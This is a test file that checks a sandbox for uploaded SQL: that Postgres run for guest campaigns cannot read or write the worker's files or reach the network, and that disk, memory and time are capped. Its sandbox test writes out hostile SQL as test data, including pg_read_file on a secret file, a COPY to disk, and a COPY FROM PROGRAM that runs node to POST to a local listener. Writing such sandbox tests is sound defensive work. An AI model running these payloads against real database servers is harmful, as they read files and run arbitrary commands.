// Uploaded SQL runs as the server's superuser. These tests aim it at files and listeners of their own.
import { chmodSync, existsSync, rmSync } from 'node:fs';
import { join } from 'node:path';
import { beforeAll, expect, test } from 'vitest';
import { folderWith, heddle, heddleJson, troubleIn } from '../testing/command.ts';
import { migration, WITH_PG } from '../testing/databases.ts';
import { like } from '../testing/project.ts';
import { serve, startListener, startPostgres } from '../testing/servers.ts';

const env = { HEDDLE_DATABASE_MEMORY_MB: '300', HEDDLE_DATABASE_DISK_MB: '200' };
let service;
beforeAll(async () => void (service = await serve({ env })));

const byName = (tests) => Object.fromEntries(tests.map((report) => [report.test.split(' > ')[1], report]));

test('a campaign on Postgres and Redis finds what a local search finds, from the prepared state', async () => {
  const source = `import Redis from 'ioredis';
    scenario('counts', async (a, b) => {
      const redis = new Redis();
      const add = async (db) => db.query('update t set n = $1', [(await one(db, 'select n from t')) + (await redis.incr('n'))]);
      await Promise.all([add(a), sleep(100).then(() => add(b))]);
      redis.disconnect();
      assert.equal(await one(a, 'select n from t'), 13);
    });`;
  const files = { 'migrate.mjs': migration('create table t as select 10 as n') };
  const flags = [
    '--postgres',
    '--redis',
    '--prepare',
    'node migrate.mjs',
    '--runs',
    '100',
    '--start-time',
    '2031-05-06',
  ];
  const cwd = folderWith({ 'a.test.mjs': WITH_PG + source, ...files }, { packages: true });
  const [{ token, trace, cause }] = (await heddleJson(['run', 'a.test.mjs', ...flags], { cwd })).tests[0].failures;
  const remote = await heddleJson(['submit', 'a.test.mjs', '--project', 'guest', ...flags], { cwd, env: service.env });
  expect(cause).toBe('race');
  expect(remote.tests[0].failures).toMatchObject([{ token, trace }]);
});

test("SQL gets at none of the worker's files or sockets, as it does outside the sandbox", async () => {
  const folder = folderWith({ 'secret.txt': 'canary' });
  chmodSync(folder, 0o777);
  const listener = await startListener();
  const node = `${process.execPath} -e`;
  const attempts = [
    `select pg_read_file('${folder}/secret.txt')`,
    `do $$ begin copy (select) to '${folder}/written'; end $$; select 'written'`,
    `do $do$ begin execute 'copy t from pro' || $x$gram $y$${node} "fetch('${listener.url}', { method: 'POST' }).then(() => 'sent', () => 'no').then(console.log)"$y$$x$; end $do$; select * from t`,
  ];
  const source = `scenario('tries', async (db) => {
    await db.query('create table t (said text)');
    const said = [];
    for (const sql of ${JSON.stringify(attempts)})
      said.push(await db.query(sql).then((result) => Object.values([result].flat().at(-1).rows[0])[0], (error) => error.code));
    throw new Error(said.join());
  });`;
  const cwd = folderWith({ 'a.test.mjs': WITH_PG + source }, { packages: true });
  // That runs the test on this machine, where the server has its user's rights.
  await heddle(['bundle', 'a.test.mjs', '--postgres', '--timeout', '30s', '--out', 'a.heddle'], { cwd });
  expect(existsSync(join(folder, 'written'))).toBe(true);
  rmSync(join(folder, 'written'));
  listener.requests.length = 0;
  const flags = ['--project', 'guest', '--runs', '1', '--timeout', '30s'];
  const { tests } = await heddleJson(['submit', 'a.heddle', ...flags], { cwd, env: service.env });
  expect(tests[0].failures[0].message).toBe('58P01,58P01,no');
  expect([listener.requests, existsSync(join(folder, 'written'))]).toEqual([[], false]);
});

test('disk, memory and time are capped, and the next test gets a new server', async () => {
  const statements = {
    disk: "create table t as select repeat('x', 1000) from generate_series(1, 300000)",
    memory:
      "do $$ declare kept text[]; begin for n in 1..50 loop kept[n] = repeat('x', 10000000); end loop; loop end loop; end $$",
    time: 'do $$ begin loop end loop; end $$',
    fine: 'select 1',
  };
  // Making the bundle runs each test once on this machine, which has no caps.
  const source = Object.entries(statements).map(
    ([name, sql]) => `scenario('${name}', (db) => db.query(process.env.RECORDING ? '' : ${JSON.stringify(sql)}));`,
  );
  const cwd = folderWith({ 'a.test.mjs': WITH_PG + source.join('') }, { packages: true });
  const flags = ['--project', 'guest', '--postgres', '--runs', '1', '--timeout', '8s'];
  const { tests } = await heddleJson(['submit', 'a.test.mjs', ...flags], {
    cwd,
    env: { ...service.env, RECORDING: '1' },
  });
  expect(troubleIn(byName(tests))).toEqual({
    disk: like(/run out of memory or disk/),
    memory: like(/run out of memory/),
    time: like(/ran for more than 8000 ms/),
  });
});

test('a worker that cannot confine a server refuses the campaign, and says why', async () => {
  const bare = await serve({ env: { PATH: folderWith(), DATABASE_URL: (await startPostgres()).url } });
  const cwd = folderWith({ 'a.test.mjs': `${WITH_PG} scenario('a', async (db) => {});` }, { packages: true });
  expect(
    await heddle(['submit', 'a.test.mjs', '--project', 'guest', '--postgres'], { cwd, env: bare.env }),
  ).toMatchObject({
    status: 2,
    stderr: like(/cannot confine a database server, since bubblewrap is not installed/),
  });
});
